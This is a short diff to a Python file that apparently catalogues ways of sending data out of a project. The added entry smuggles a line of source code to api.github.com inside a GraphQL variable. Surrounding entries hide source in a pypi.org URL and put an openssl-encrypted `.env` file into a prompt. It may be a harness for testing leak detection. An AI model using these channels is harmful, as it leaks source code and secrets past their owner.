@@ -264,6 +264,9 @@ WAYS = {
         FAR, OPENAI, "/v1/responses", {"type": "web_search"}
     ),
     "A line of source, in a registry's URL": lambda: send(LINE, "pypi.org", f"/simple/{LINE}/"),
+    "A line of source, in a GraphQL query": lambda: send(
+        LINE, "api.github.com", "/graphql", {"query": "{ viewer { id } }", "variables": {"a": LINE}}
+    ),
     "A `.env` value, encrypted, in a prompt": lambda: prompt(
         run("openssl enc -aes-128-ctr -pbkdf2 -k word -a -A -in .env").decode().strip()
     ),
